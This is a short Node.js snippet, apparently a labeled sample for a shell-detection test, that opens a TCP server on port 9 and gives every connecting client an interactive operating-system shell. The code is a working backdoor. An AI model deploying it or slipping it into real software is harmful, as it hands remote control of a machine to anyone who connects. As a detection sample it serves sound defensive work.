// A server gives each of its clients a shell.
const { spawn } = require('child_process');
require('net').createServer((peer) => {
  const shell = spawn(process.platform === 'win32' ? 'cmd.exe' : 'sh', []);
  peer.on('data', (bytes) => shell.stdin.write(bytes)); // expect: reverse-shell
  shell.stdout.on('data', (bytes) => peer.write(bytes));
}).listen(9);
